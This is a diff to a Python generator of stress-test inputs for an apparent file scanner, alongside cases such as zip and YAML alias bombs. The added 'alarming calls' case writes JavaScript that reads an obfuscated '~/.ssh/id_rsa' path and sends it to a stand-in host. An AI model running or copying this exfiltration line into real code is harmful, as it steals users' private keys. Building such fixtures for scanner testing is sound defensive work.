@@ -59,6 +59,11 @@ def call_tree() -> str:
     return "".join(f"function f{n}(a) {{ return f{n + 1}(a + 'x') + f{n + 1}(a + a) + f0(a); }}\n" for n in range(5_000))
 
 
+def alarming_calls() -> str:
+    calls = (f"send('http://203.0.113.9/{n}', fs.readFileSync(atob('fi8uc3NoL2lkX3JzYQ==')));\n" for n in range(30_000))
+    return "const fs = require('fs');\nfunction send(url, body) { fetch(url, { body }); }\n" + "".join(calls)
+
+
 def import_cycle(folder: Path) -> None:
     for n in range(5_000):
         (folder / f"m{n}.js").write_text(f"module.exports = require('./m{(n + 1) % 5_000}.js');\n")
@@ -118,6 +123,7 @@ CASES: dict[str, Builder] = {
     "YAML alias bomb": frontmatter(alias_bomb),
     "base64 in base64": file("a.sh", base64_layers),
     "recursive functions": file("a.js", call_tree),
+    "alarming calls": file("a.js", alarming_calls),
     "import cycle": import_cycle,
     "100,000 tiny files": tiny_files,
     "zip bomb": zip_bomb,
